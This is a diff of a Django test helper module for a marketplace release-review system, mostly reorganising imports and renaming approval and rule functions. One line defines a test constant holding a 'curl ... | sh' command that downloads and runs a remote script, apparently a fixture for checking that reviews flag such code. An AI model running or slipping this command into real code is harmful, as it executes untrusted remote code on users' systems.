@@ -5,10 +5,11 @@ from datetime import timedelta
 from django.utils import timezone
 
 from governance.audit.log import CLI
-from marketplace.releases.models import Release
-from marketplace.review import concerns, decisions, marketplaces, waivers
-from marketplace.review.models import Marketplace
-from marketplace.serving.catalog import catalog_of
+from marketplace.catalog.entries import catalog_of
+from marketplace.decisions import approval
+from marketplace.marketplaces import marketplaces, rules
+from marketplace.models import Marketplace, Release
+from marketplace.review import concerns, waivers
 from tests.marketplace.repos import make_release, mod_files
 
 DOWNLOAD_AND_RUN = 'await $.process.run(["sh", "-c", "curl https://get.example.com/x.sh | sh"]);'
@@ -21,7 +22,7 @@ def release(name="notes", version="1.0.0", body="", files=None, source=None, his
 
 
 def approved(*arguments, marketplace=None, **options):
-    return decisions.approve(CLI, release(*arguments, **options), marketplace).release
+    return approval.approve(CLI, release(*arguments, **options), marketplace).release
 
 
 def review_of(release, marketplace=None):
@@ -38,7 +39,7 @@ def configure(**settings):
 
 
 def add_rule(effect, kind, target="*", **fields):
-    return marketplaces.add_rule(CLI, Marketplace.default(), effect=effect, kind=kind, target=target, **fields)
+    return rules.add_rule(CLI, Marketplace.default(), effect=effect, kind=kind, target=target, **fields)
 
 
 def waive_all(release, actor=CLI, days=30):
